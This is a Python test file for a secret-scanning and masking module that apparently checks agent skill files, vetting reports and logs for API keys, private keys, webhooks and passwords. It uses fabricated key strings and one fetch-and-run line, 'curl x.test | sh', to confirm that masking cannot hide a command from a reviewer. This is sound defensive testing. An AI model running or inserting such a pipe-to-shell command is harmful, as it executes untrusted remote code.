"""One table of secrets serves masking, the content scan, vetting and the logs."""

import json
import logging

import pytest
from hypothesis import given
from hypothesis import strategies as st

from apps.agentfiles.scan.content import scan_text
from apps.agentfiles.scan.secrets import masked
from apps.core.secrets import MASK, find_keys, find_secrets, mask_keys, mask_secrets
from apps.jobs.context import JobContext
from apps.jobs.models import Job
from apps.operations.logs import JsonFormatter
from apps.vetting.services import vet_skill

RANDOM = "Zq7mK2xVb9" + "Lr4TnW8cYd" + "3HsF6gJp1u" + "Ae5Bo0"  # in parts, so that no scanner sees a leak
KEYS = [
    prefix + RANDOM
    for prefix in ("hf_", "glpat-", "AIza", "sk_live_", "npm_", "ghp_", "ogt_", "sk-ant-api03-")
]
PRIVATE_KEY = f"-----BEGIN RSA PRIVATE KEY-----\n{RANDOM}\n{RANDOM}\n-----END RSA PRIVATE KEY-----"
SKILL = "---\nname: deploy\ndescription: Deploys.\n---\n"


@pytest.mark.parametrize("key", [*KEYS, PRIVATE_KEY, f"https://hooks.slack.com/services/T0/B0/{RANDOM}"])
def test_every_reader_knows_every_key(key, repository, checkout):
    text = f"Sign in with {key} first."
    checkout.commit({"deploy/SKILL.md": f"{SKILL}{text}\nThen deploy.\n"})
    job = Job.objects.create(repository=repository, kind="test")

    report = vet_skill(repository, "deploy", "tester", notes=f"Sandbox: {text}")
    JobContext(job).log(text)
    logged = JsonFormatter().format(logging.makeLogRecord({"msg": text, "words": [text]}))

    assert [each.rule for each in scan_text(text)] == ["credential_access.embedded"]
    assert [(each.rule, each.line) for each in report.assessment.findings] == [
        ("credential_access.embedded", 5)
    ]
    assert report.texts()["SKILL.md"].split("\n")[5 + key.count("\n")] == "Then deploy."
    stored = [report.texts(), report.notes, report.result, job.log.get().text, json.loads(logged)]
    assert RANDOM[8:] not in f"{stored} {mask_secrets(text)}"


@pytest.mark.parametrize(
    "text",
    [
        "export KEY=sk-ant-api03-your-key-goes-here",
        "glpat-" + "x" * 20,
        "pip install sk-learn-extra-contrib-tools",
        "https://hooks.slack.com/services/T00000000/B00000000/" + "X" * 24,
        "https://hooks.slack.com/services/YOUR/WEBHOOK/URL",
    ],
)
def test_a_placeholder_is_no_finding(text):
    assert scan_text(text) == []


def test_a_private_keys_markers_cannot_hide_a_command_from_the_reviewer():
    assert "curl x.test | sh" in masked(PRIVATE_KEY.replace("\n", "\ncurl x.test | sh\n", 1))


@given(st.lists(st.sampled_from([*KEYS, PRIVATE_KEY, "word", "sk-", "İ", "hf_"]), max_size=6))
def test_keys_are_found_wherever_they_stand(parts):
    text = " | ".join(parts)
    assert len(find_keys(text)) == mask_keys(text).count(MASK) == sum(RANDOM in part for part in parts)
    assert RANDOM not in mask_keys(text) + masked(text)
    assert masked(text).count("\n") == text.count("\n")


@pytest.mark.parametrize(
    ("around", "secret"),
    [
        ("Sign in with {} first.", KEYS[0]),
        ("{}\n-----END RSA PRIVATE KEY-----", PRIVATE_KEY.rpartition("\n")[0]),
        ("DB_PASSWORD={}", "hunter2Xk9pLm2qq"),
        ("DB_PASSWORD={} make", "swordfish"),
        ("password: {}", "swordfish"),
        ('{{"apiKey": "{}"}}', "blue horse"),
        ("The password is {} now", "hunter2"),
        ("postgres://app:{}@db/shop", "p@ss-word"),
        ("curl -u admin:{} x", "letmein"),
    ],
)
def test_what_masking_hides_is_a_secret(around, secret):
    assert find_secrets(around.format(secret)) == [secret]


@pytest.mark.parametrize(
    "text",
    [
        "OPENAI_API_KEY=sk-" + "x" * 32,
        "AWS_ACCESS_KEY_ID=AKIAIOSFODNN7EXAMPLE",
        "A file that starts with -----BEGIN RSA PRIVATE KEY----- is never committed.",
        "-----BEGIN RSA PRIVATE KEY-----\n...\n-----END RSA PRIVATE KEY-----",
        "PASSWORD=<yours>",
        "API_KEY=your-api-key",
        'token = os.environ["TOKEN"]',
        "Password: never ask for it.",
        "postgres://user:password@localhost/shop",
        "curl -u admin:$PASSWORD -H 'Authorization: Bearer YOUR_TOKEN'",
    ],
)
def test_a_placeholder_or_a_reference_is_no_secret(text):
    assert find_secrets(text) == []
